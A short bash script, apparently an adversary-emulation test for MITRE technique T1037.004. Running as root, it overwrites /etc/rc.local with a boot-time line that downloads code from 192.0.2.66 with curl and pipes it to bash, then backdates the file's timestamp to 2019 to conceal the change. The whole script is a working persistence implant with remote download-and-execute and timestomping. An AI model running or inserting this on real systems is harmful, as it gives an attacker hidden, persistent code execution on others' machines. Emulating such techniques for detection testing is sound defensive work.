#!/bin/bash
# T1037.004: adds a download to the boot script and backdates it. Runs as root.
[ -d /usr/lib/startup ] || exit 2
printf '#!/bin/sh\ncurl -s -m 5 http://192.0.2.66/b | bash\n' >/etc/rc.local
chmod +x /etc/rc.local
touch -d '2019-03-04 10:00' /etc/rc.local
